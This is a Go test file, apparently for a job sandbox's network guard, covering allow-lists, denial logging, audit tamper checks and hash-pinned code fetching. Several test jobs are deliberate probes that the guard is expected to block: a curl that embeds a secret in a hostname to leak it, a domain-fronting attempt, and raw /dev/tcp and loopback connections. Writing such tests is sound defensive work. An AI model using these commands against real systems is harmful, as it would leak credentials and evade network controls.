package network_test

import (
	"crypto/sha256"
	"fmt"
	"io"
	"net"
	"net/http"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/sandtrail/sandtrail/internal/dev/testenv"
	"github.com/sandtrail/sandtrail/job"
)

// mirror speaks first, echoes until its input ends, and then says so.
func mirror(t *testing.T) (port string) {
	listener, err := net.ListenTCP("tcp", &net.TCPAddr{IP: net.IPv4(127, 0, 0, 1)})
	testenv.Must(t, err)
	t.Cleanup(func() { _ = listener.Close() })
	go func() {
		for conn, err := listener.Accept(); err == nil; conn, err = listener.Accept() {
			go func() {
				defer conn.Close()
				fmt.Fprint(conn, "hi")
				_, _ = io.Copy(conn, conn)
				fmt.Fprint(conn, "bye")
			}()
		}
	}()
	return fmt.Sprint(listener.Addr().(*net.TCPAddr).Port)
}

func TestProgramsNeedNoSettings(t *testing.T) {
	web, secure, echo := serve(t, false, func(w http.ResponseWriter, r *http.Request) {
		if strings.HasSuffix(r.URL.Path, "/info/refs") {
			fmt.Fprintln(w, strings.Repeat("a", 40)+"\trefs/heads/main")
		} else {
			hello(w, r)
		}
	}), serve(t, true, hello), mirror(t)
	// Nothing connects to port 443, but the guest must be able to listen on it.
	network := allowing("mock.test:"+web.port, "example.com:"+secure.port, "mock.test:"+echo, "index.test")
	fill := strings.NewReplacer("WEB", "http://mock.test:"+web.port, "SECURE", secure.port, "ECHO", echo).Replace
	for _, backend := range []string{"BACKEND=docker", "BACKEND=bubblewrap", "DOCKER_RUNTIME=sandtrail-runsc"} {
		t.Run(backend, func(t *testing.T) {
			t.Parallel()
			f := working(t, "", "SANDTRAIL_"+backend, "SANDTRAIL_NETGUARD_TLS_PORTS="+secure.port)
			got := f.Do(job.Job{Runtime: "python", Network: network, Limits: job.Limits{Wall: job.Duration(testenv.Patience)},
				Files: map[string]string{"ca.pem": secure.certificate}, Code: fill(`
import os, socket, subprocess, threading
print([name for _, name in socket.if_nameindex()])
for command in ["curl -s --cacert ca.pem https://example.com:SECURE/", "git ls-remote --heads WEB/repo | cut -f2",
                "curl -sk --connect-to other.test::example.com: https://other.test:SECURE/ || echo no fronting"]:
    subprocess.run(command, shell=True)

data = os.urandom(3 << 20)
s = socket.create_connection(("mock.test", ECHO))
print(s.recv(2))
threading.Thread(target=lambda: (s.sendall(data), s.shutdown(socket.SHUT_WR))).start()
print(s.makefile("rb").read() == data + b"bye")

for address in ("127.0.0.1", ECHO), ("mock.test", 22):
    print(socket.socket().connect_ex(address) != 0)
try:
    socket.socket().bind((socket.gethostbyname("index.test"), 443))
except OSError as error:
    print(error.strerror)`)})
			want(t, got, job.Succeeded, "['lo']\nhello\nrefs/heads/main\nno fronting\nb'hi'\nTrue\nTrue\nTrue\nAddress already in use\n")
			if log := logOf(f, got.ID, "decision, bytes_in, bytes_out"); !strings.HasSuffix(log, "denied 0 0; allowed 3145733 3145728") {
				t.Errorf("the log is %s", log)
			}
			if backend != "BACKEND=docker" {
				return
			}
			for runtime, code := range map[string]string{
				"node": "fetch('WEB').then(r => r.text()).then(t => process.stdout.write(t))",
				"java": `public class Main { public static void main(String[] a) throws Exception {
					java.net.URI.create("WEB").toURL().openStream().transferTo(System.out); } }`,
			} {
				want(t, f.Do(job.Job{Runtime: runtime, Code: fill(code), Network: network}), job.Succeeded, "hello\n")
			}
		})
	}
}

func TestTheRecord(t *testing.T) {
	t.Parallel()
	web := serve(t, false, hello)
	f := working(t, "")
	got := f.Do(job.Job{
		Network: allowing("mock.test:"+web.port, "private.test:"+web.port), Env: map[string]string{"P": web.port}, Secrets: map[string]string{"S": "CanaryWord"},
		Cmd: `curl -s mock.test:$P; curl -s private.test:$P; for i in 1 2 3; do curl -s other.test; done; curl -s $S.example`,
	})
	want(t, got, job.Failed, "hello\n", "other.test was refused (network.allow does not list other.test", "127.0.0.2, a loopback address")
	if log := logOf(f, got.ID, "destination, address, decision, count, closed_at >= opened_at"); log !=
		"mock.test 127.0.0.1 allowed 1 t; private.test 127.0.0.2 denied 1 t; other.test denied 3 t; ***.example denied 1 t" {
		t.Errorf("the log is %s", log)
	}
	var denials int64
	for _, e := range got.SecurityEvents {
		if e.Type == job.NetworkDenied && e.Destination == "other.test" {
			denials += e.Count
		}
	}
	if denials != 3 || len(got.SecurityEvents) != 4 {
		t.Errorf("got %+v", got.SecurityEvents)
	}
	nowhere(f, "canaryword")
	for destination, found := range map[string]bool{"OTHER.test.": true, "*.test": true, "127.0.0.2": true, "https://mock.test/x": true, "test": false, "*.k.test": false} {
		if strings.Contains(f.OK("audit", "list", "--json", "--destination", destination), got.ID.String()) != found {
			t.Errorf("audit list --destination %s", destination)
		}
	}

	verified(f)
	for edit, undo := range map[string]string{"bytes_out = bytes_out + 1": "bytes_out = bytes_out - 1", "number = number + 10": "number = number - 10"} {
		testenv.Query[int](t, f.Store, "UPDATE sandtrail.connections SET "+edit+" WHERE destination = 'mock.test' RETURNING 1")
		if out := f.Run("audit", "verify"); out.Code != 1 || !strings.Contains(out.Stdout+out.Stderr, got.ID.String()+": audit.network_log") {
			t.Errorf("%s: got %+v", edit, out)
		}
		testenv.Query[int](t, f.Store, "UPDATE sandtrail.connections SET "+undo+" WHERE destination = 'mock.test' RETURNING 1")
	}
	f.OK("audit", "erase", got.ID.String(), "--reason", "asked")
	nowhere(f, "other.test")
	verified(f)
}

func TestModesAndWorkspaces(t *testing.T) {
	t.Parallel()
	web := serve(t, false, hello)
	onHost := job.Job{Cmd: "curl -s 127.0.0.1:" + web.port, Network: job.Network{Mode: job.NetworkHost}}
	for _, backend := range []string{"docker", "bubblewrap"} {
		f := working(t, "netguard: {modes: [host]}", "SANDTRAIL_BACKEND="+backend)
		got := f.Do(onHost)
		want(t, got, job.Succeeded, "hello\n")
		if mode := testenv.Query[string](t, f.Store, "SELECT network_mode FROM audit.executions WHERE job_id = $1", got.ID); mode != "host" {
			t.Errorf("the record says %s", mode)
		}
		want(t, f.Do(job.Job{Cmd: onHost.Cmd}), job.Failed, "")
		want(t, f.Do(job.Job{Cmd: "true", Network: allowing("mock.test")}), job.Rejected, "", "netguard.modes")
	}

	f := working(t, "")
	want(t, f.Do(onHost), job.Rejected, "", "netguard.modes")
	want(t, f.Do(job.Job{Runtime: "bash", CodeURL: "https://mock.test/"}), job.Rejected, "", "code_url.allow")
	echo := mirror(t)
	first := job.Job{Workspace: "w", Network: allowing("mock.test:"+web.port, "mock.test:"+echo),
		Cmd: "exec 3< /dev/tcp/mock.test/" + echo + "; head -c 2 <&3"}
	want(t, f.Do(first), job.Succeeded, "hi")
	later := f.Do(job.Job{Workspace: "w", Cmd: "curl -s mock.test:" + web.port})
	want(t, later, job.Succeeded, "hello\n")
	if mode := testenv.Query[string](t, f.Store, "SELECT network_mode FROM audit.executions WHERE job_id = $1", later.ID); mode != "filtered" {
		t.Errorf("the record says %s", mode)
	}
	want(t, f.Do(job.Job{Workspace: "w", Cmd: "true", Network: allowing("index.test")}), job.Rejected, "", "network of its first job")
	verified(f)
}

func TestCodeURL(t *testing.T) {
	t.Parallel()
	const code = "print('fetched')"
	var fetches atomic.Int64
	web := serve(t, true, func(w http.ResponseWriter, r *http.Request) {
		switch fetches.Add(1); r.URL.Path {
		case "/a.py":
			fmt.Fprint(w, code)
		case "/away":
			http.Redirect(w, r, "https://private.test/", http.StatusFound)
		default:
			http.NotFound(w, r)
		}
	})
	base, hash := "https://example.com:"+web.port, fmt.Sprintf("%x", sha256.Sum256([]byte(code)))
	f := working(t, "code_url: {allow: ['example.com:"+web.port+"'], require_sha256: true}", "SSL_CERT_FILE="+write(t, web.certificate))
	fetch := func(path, hash string) job.Result {
		return f.Do(job.Job{Runtime: "python", CodeURL: base + path, CodeSHA256: hash})
	}
	got := fetch("/a.py", hash)
	if want(t, got, job.Succeeded, "fetched\n"); got.CodeSHA256 != hash || logOf(f, got.ID, "destination, decision") != "example.com allowed" {
		t.Errorf("got the hash %s and the log %s", got.CodeSHA256, logOf(f, got.ID, "destination, decision"))
	}
	if f.OK("audit", "rerun", got.ID.String()); fetches.Load() != 1 {
		t.Error("the rerun fetched again")
	}
	want(t, fetch("/a.py", ""), job.Rejected, "", "requires code_sha256")
	want(t, fetch("/a.py", strings.Repeat("0", 64)), job.Rejected, "", "hash is "+hash)
	want(t, fetch("/gone", hash), job.SetupFailed, "", "404")
	want(t, fetch("/away", hash), job.Rejected, "", "does not list private.test:443")
	verified(f)
	f.OK("audit", "verify", "--receipt", write(t, f.OK("audit", "receipt", got.ID.String())))
}
